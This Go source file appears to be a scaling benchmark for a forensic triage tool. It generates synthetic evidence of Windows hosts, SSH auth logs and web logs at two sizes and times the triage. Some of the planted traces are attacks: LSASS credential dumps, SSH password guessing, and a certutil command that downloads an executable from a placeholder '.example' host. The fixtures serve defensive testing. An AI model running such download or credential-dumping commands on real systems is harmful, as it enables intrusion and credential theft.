package main

import (
	"fmt"
	"os"
	"path/filepath"
	"time"

	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

// scenes are made-up evidence of which one dimension grows. Each is triaged at a tenth of its size and whole.
var scenes = []struct {
	name string
	size int
	play func(s *scenetest.Scene, n int)
}{
	{"hosts in one forwarded log", 500, forwardedLog},
	{"attacks on one host", 2000, attacksOnOneHost},
	{"lines of a syslog", 500_000, syslogLines},
	{"lines of a web log", 500_000, webLines},
}

func timeTenfold() error {
	var growth []string
	printHeader()
	for i, scene := range scenes {
		var runs []triaged
		for _, n := range []int{scene.size / 10, scene.size} {
			folder := filepath.Join(*keep, fmt.Sprintf("scene-%d-of-%d", i+1, n))
			s := scenetest.New(false)
			scene.play(s, n)
			if err := os.RemoveAll(folder); err != nil {
				return err
			}
			if err := s.WriteInto(folder); err != nil {
				return err
			}
			t, err := triage(folder+".case", folder)
			if err != nil {
				return err
			}
			t.printRow(fmt.Sprint(n, " ", scene.name))
			runs = append(runs, t)
		}
		growth = append(growth, fmt.Sprintf("Ten times the %s take %s.", scene.name, runs[1].against(runs[0])))
	}
	for _, line := range growth {
		fmt.Println("\n" + line)
	}
	return nil
}

// forwardedLog has all hosts at work at once, so that every block of the store holds many. Each is attacked.
func forwardedLog(s *scenetest.Scene, hosts int) {
	const programs = 200
	s.Forwarded = true
	start := s.Now
	for i := range hosts {
		s.Now = start.Add(time.Duration(i) * time.Millisecond)
		h := s.Windows(fmt.Sprintf("WS%04d", i), fmt.Sprintf("10.1.%d.%d", i/200, 10+i%200))
		desktop := h.Desktop(scenetest.User(fmt.Sprint("user", i)), "").Explorer
		for n := range programs {
			s.Wait(time.Minute)
			desktop.Run(fmt.Sprintf(`C:\Apps\ledger.exe /open %d-%d.dat`, i, n))
		}
		desktop.Run("cmd.exe").DumpLSASS()
	}
}

// attacksOnOneHost makes each unlike the others, and an hour later, so that it is a finding of its own.
func attacksOnOneHost(s *scenetest.Scene, attacks int) {
	const programs = 20
	session := s.Windows("SRV01", "10.1.0.10").Desktop(scenetest.User("clerk"), "")
	for i := range attacks {
		s.Wait(time.Hour)
		for n := range programs {
			session.Explorer.Run(fmt.Sprintf(`C:\Apps\ledger.exe /open %d-%d.dat`, i, n))
		}
		name := inLetters(i)
		session.Explorer.Run("cmd.exe").Run(fmt.Sprintf(`certutil.exe -urlcache -f http://%s.example/a C:\Users\Public\%[1]s.exe`, name))
	}
}

// inLetters spells a number without digits, which grouping overlooks.
func inLetters(n int) string {
	letters := fmt.Appendf(nil, "%05d", n)
	for i := range letters {
		letters[i] += 'k' - '0'
	}
	return string(letters)
}

// syslogLines is a server's day-to-day logons, with a password that is guessed now and then.
func syslogLines(s *scenetest.Scene, lines int) {
	const path, guesses, every = "web01/var/log/auth.log", 40, 5000
	for i := range lines {
		s.Wait(time.Second)
		attack, turn := i/every, i%every
		outcome, user, address := "Accepted publickey", fmt.Sprint("user", i%97), fmt.Sprint("10.2.0.", i%97)
		if turn <= guesses {
			outcome, user, address = "Failed password", "root", fmt.Sprintf("198.18.%d.%d", attack/200, 1+attack%200)
		}
		if turn == guesses {
			outcome = "Accepted password"
		}
		s.Append(path, fmt.Appendf(nil, "%s web01 sshd[%d]: %s for %s from %s port %d ssh2\n",
			s.Now.Format(time.Stamp), 1000+i%30000, outcome, user, address, 1024+i*7919%60000))
	}
}

func webLines(s *scenetest.Scene, lines int) {
	const format = `10.3.%d.%d - - [%s] "GET /shop/item/%d?page=%d HTTP/1.1" 200 %d "https://shop.example/list/%d" ` +
		`"Mozilla/5.0 (Windows NT 10.0; Win64; x64; rv:%d.0) Gecko/20100101 Firefox/%[8]d.0"` + "\n"
	for i := range lines {
		s.Wait(time.Second)
		stamp := s.Now.Format("02/Jan/2006:15:04:05 -0700")
		s.Append("web01/var/log/nginx/access.log",
			fmt.Appendf(nil, format, i%13, i%251, stamp, i*7919%100_003, i%9, 2000+i%7001, i%503, 100+i%30))
	}
}
